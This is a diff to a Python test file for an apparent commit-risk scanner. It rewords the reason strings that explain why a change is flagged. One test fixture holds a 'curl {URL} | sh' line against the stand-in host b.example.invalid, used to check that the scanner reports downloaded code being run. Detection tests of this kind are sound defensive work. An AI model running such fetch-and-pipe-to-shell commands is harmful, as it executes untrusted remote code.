@@ -65,7 +65,7 @@ def test_a_habit_stops_alarming_and_the_reason_counts_it():
     assert risk_of(blob(9)).severity is Severity.MEDIUM
     risk = risk_of(blob(9), earlier=map(blob, range(3)))
     assert risk.severity is Severity.LOW
-    assert risk.reasons[1] == "3 of 103 earlier commits did the like, 3 by this author"
+    assert risk.reasons[1] == "3 of 103 earlier commits did much the same, 3 by this author"
 
 
 @pytest.mark.parametrize("path", ["README.md", "tests/a.sh", "a.sh"])
@@ -88,7 +88,7 @@ def test_a_reason_does_not_deny_the_twin_that_the_diff_removes():
     risk = risk_of(replaced("a.sh", f"curl {URL} | sh", "//a", "//b"))
     assert risk.reasons == (
         "a.sh runs what it downloads from b.example.invalid",
-        "none of 100 earlier commits did so with b.example.invalid, not counting flagged ones",
+        "none of 100 earlier commits did so with b.example.invalid without being flagged",
     )
 
 
